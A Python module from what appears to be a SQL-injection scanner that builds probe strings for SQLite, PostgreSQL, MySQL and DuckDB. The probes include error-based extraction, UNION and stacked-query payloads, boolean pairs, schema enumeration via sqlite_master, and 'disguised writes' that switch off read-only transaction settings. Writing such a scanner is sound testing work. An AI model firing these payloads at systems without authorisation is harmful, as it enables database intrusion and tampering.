"""The SQL that the sql-injection check sends. None of it changes or removes existing rows."""

import re
from collections.abc import Iterator

from mcp_assay.engine.checks.computed import PRODUCT
from mcp_assay.engine.taint.injection_point import Technology

ENGINES = {
    Technology.SQLITE: re.compile(
        r"(?i)sqlite|unrecognized token|near \".{0,80}\": syntax|no such (table|col)"
    ),
    Technology.POSTGRESQL: re.compile(
        r"(?i)postgres|psycopg|at or near \"|(relation|column) \".{0,80}\" does not exist"
        r"|invalid input syntax for"
    ),
    Technology.MYSQL: re.compile(
        r"(?i)mysql|mariadb|error in your SQL syntax|Unknown column"
        r"|(table|column|field) '.{0,80}' doesn't (exist|have a default)"
    ),
    Technology.DUCKDB: re.compile(r"(?i)duckdb|(Parser|Catalog|Binder) Error"),
}
SQL_ERROR = re.compile(
    r"(?i)sqlite|unrecognized token|syntax error|no such (?:table|column)|at or near|SQL syntax"
    r"|(?:relation|column) .{0,80} does not exist|unknown column|table .{0,80} doesn't exist"
    r"|(?:parser|catalog|binder) error|unterminated quoted|incomplete input|\bsql\b"
)

# Each fails on purpose, with the product in its message.
_THROUGH_ERROR = {
    Technology.SQLITE: f"json_extract('1',{PRODUCT})",
    Technology.POSTGRESQL: f"CAST('x'||({PRODUCT}) AS int)",
    Technology.DUCKDB: f"CAST('x'||({PRODUCT}) AS int)",
    Technology.MYSQL: f"extractvalue(1,concat(0x7e,{PRODUCT}))",
}
_VALID_ONLY_IF_EQUAL = "(SELECT t<x>.c<y> FROM (SELECT EMPTY AS c<b>) t<a>)"
_CONDITION = "<a>-<b>=<x>-<y>"
MAX_COLUMNS = 8

READ = f"SELECT {PRODUCT} AS x"
WRITE = f"CREATE TABLE {{{{token}}}} AS {READ}"
READ_BACK = "SELECT x FROM {{token}}"
DISGUISED_WRITES = (
    f"COMMIT; {WRITE}",
    f"SELECT 1; {WRITE}",
    f"SELECT 1; COMMIT; {WRITE}",
    f"/* SELECT */ {WRITE}",
    f"-- SELECT\n{WRITE}",
    f"({WRITE})",
    f"{READ} INTO {{{{token}}}}",
    f"WITH t AS (SELECT 1) {READ} INTO {{{{token}}}}",
    f"EXPLAIN ANALYZE {WRITE}",
    f"SELECT 1; COMMIT; SET default_transaction_read_only=off; BEGIN READ WRITE; {WRITE}; COMMIT",
    f"PRAGMA query_only=0; {WRITE}",
)
SQLITE_TABLES = (
    "SELECT '{{token}}' || ':' || m.name || ':' || group_concat(c.name) || ':' AS x"
    " FROM sqlite_master m, pragma_table_info(m.name) c"
    " WHERE m.type = 'table' AND m.name NOT LIKE 'sqlite%' AND c.pk = 0 GROUP BY m.name LIMIT 3"
)
"""SQLite lets WITH lead to an INSERT but not to a CREATE, so that takes a table that exists."""


def new_rows(listing: str, token: str) -> Iterator[tuple[str, str]]:
    """An INSERT and its reading back, for each table with plain names in SQLITE_TABLES' reply."""
    found = re.findall(rf"{token}:(\w{{1,60}}):([\w,]{{1,999}}):", listing[:20000], re.ASCII)
    for table, names in dict.fromkeys(found):
        columns = [f'"{name}"' for name in names.split(",")]
        values = ",".join([PRODUCT] * len(columns))
        yield (
            f'INSERT INTO "{table}" ({",".join(columns)}) SELECT {values}',
            f'SELECT {columns[0]} FROM "{table}" WHERE {columns[0]} = {PRODUCT}',
        )


def computing(value: str, engines: list[Technology]) -> Iterator[str]:
    """Values that make the database multiply, wherever in a statement they land."""
    yield f"(SELECT {PRODUCT} AS x) t -- "
    # With no space, for a value in a URI.
    yield f"(SELECT({PRODUCT}))t"
    yield f"{value}'||({PRODUCT})||'"
    for failing in dict.fromkeys(_THROUGH_ERROR[engine] for engine in engines):
        yield f"{value}'||{failing}||'"
        yield f"(SELECT({failing}))"
        yield f"(SELECT {failing} AS x) t -- "
        for closing in ("'", '"', "", "')", "`"):
            yield f"{value}{closing} OR 1={failing} -- "
    for closing in ("'", "", '"'):
        for count in range(1, MAX_COLUMNS + 1):
            # Every column holds the product, so it shows whichever of them the tool prints.
            column = f"({PRODUCT})" if "postgresql" not in engines else f"concat({PRODUCT})"
            yield f"{value}{closing} UNION SELECT {','.join([column] * count)} -- "
    for closing in ("'", "", "')", '"', ")"):
        yield f"{value}{closing}; SELECT {PRODUCT} -- "


def pairs(value: str, *, thorough: bool, widening: bool) -> Iterator[list[str]]:
    """A true, a false, another false and another true form, alike but for the order of two numbers.

    So a tool that hashes, encodes or counts its input cannot tell the true ones from the false.
    `widening` allows conditions that match more rows than the ordinary call does.
    """
    forms = [f"{value}'||{_VALID_ONLY_IF_EQUAL}||'".replace("EMPTY", "''")]
    if widening:
        forms.append(f"{value}' OR {_CONDITION} OR 'x'='y")
    if thorough or value.isdigit() or ".found." in value:
        forms.append(f"{value} AND {_CONDITION}")
    if thorough:
        forms += [
            f"{value}' AND {_CONDITION} -- ",
            f'{value}" AND {_CONDITION} AND "x"="x',
            f"{value} WHERE {_CONDITION} -- ",
            f'{value}" WHERE {_CONDITION} -- ',
            f"{value}` WHERE {_CONDITION} -- ",
            f"{value}]  WHERE {_CONDITION} -- ",
            _VALID_ONLY_IF_EQUAL.replace("EMPTY", "1"),
            f"{_VALID_ONLY_IF_EQUAL} t -- ".replace("EMPTY", "1"),
            f"ASC, {_VALID_ONLY_IF_EQUAL}".replace("EMPTY", "1"),
        ]
    # An argument that is meant to be a statement may go on as one.
    goes_on = (f"{value} AND", f"{value} WHERE") if value.upper().startswith("SELECT ") else ()
    for form in (form for form in forms if not form.startswith(goes_on)):
        yield [_numbered(form, order) for order in ("abab", "abba", "baab", "baba")]


def _numbered(form: str, order: str) -> str:
    for slot, number in zip("abxy", order, strict=True):
        form = form.replace(f"<{slot}>", "{{" + number + "}}")
    return form
